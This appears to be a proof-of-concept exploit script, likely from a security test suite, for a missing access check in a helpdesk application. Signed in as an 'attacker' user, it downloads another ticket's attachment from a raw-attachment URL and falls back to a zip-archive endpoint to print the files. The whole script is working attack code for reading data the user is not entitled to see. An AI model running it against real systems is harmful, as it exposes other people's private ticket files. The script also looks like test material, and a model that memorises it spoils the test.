"""Neither downloading an attachment nor an archive of them asks for the right to see that one ticket."""

import json
import sys

from helpdesk import User, unzipped

told = json.load(sys.stdin)
_, ticket, name = told["hint"].split()
attacker = User(told["host"], told["port"]).sign_in()
if (alone := attacker.get(f"/raw-attachment/ticket/{ticket}/{name}", status=None)).status == 200:
    print(alone.text)
else:
    print(unzipped(attacker.get(f"/zip-attachment/ticket/{ticket}/").content))
